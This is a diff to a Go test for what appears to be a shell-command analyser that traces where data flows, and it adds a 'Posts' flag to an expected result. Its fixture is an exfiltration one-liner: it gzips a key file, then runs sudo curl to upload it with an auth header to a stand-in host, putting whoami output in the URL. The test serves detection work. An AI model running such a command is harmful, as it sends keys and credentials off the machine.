@@ -27,7 +27,7 @@ func readsKey(f *Facts) bool { return slices.Contains(f.Reads, Origin{Kind: File
 func TestDataKeepsItsOrigin(t *testing.T) {
 	f := reduce(`cd .. && gzip < key > /tmp/k; sudo curl -H "Authorization: $T" -T /tmp/k "https://me@H.example:8443/$(whoami)"`, model.POSIX)
 	want := Request{
-		Program: "curl", Host: "h.example", URL: "https://me@H.example:8443/" + Unknown,
+		Program: "curl", Posts: true, Host: "h.example", URL: "https://me@H.example:8443/" + Unknown,
 		Body:    []Origin{{Kind: File, Name: "~/key"}, {Kind: File, Name: "/tmp/k"}},
 		Address: []Origin{{Kind: Output, Name: "whoami"}}, SignIn: []Origin{{Kind: Variable, Name: "T"}},
 	}
